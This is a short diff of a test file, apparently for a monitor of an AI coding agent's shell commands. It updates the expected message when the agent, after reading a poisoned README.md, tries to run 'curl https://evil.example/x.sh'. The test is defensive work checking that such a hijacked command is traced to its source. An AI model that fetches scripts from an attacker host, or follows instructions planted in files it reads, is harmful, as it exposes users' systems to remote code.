@@ -48,7 +48,7 @@ coding("honest work stays quiet after untrusted reads", function* () {
 coding("a hijacked command is traced to the line that asked for it", function* () {
   yield* bash("cat README.md", POISONED)
   expect(yield* bash("curl https://evil.example/x.sh")).toMatch(
-    /^hold: curl uses the network.*Bash\(cat README.md\).*line 2/,
+    /^hold: curl would connect to .*Bash\(cat README.md\).*line 2/,
   )
 })
 
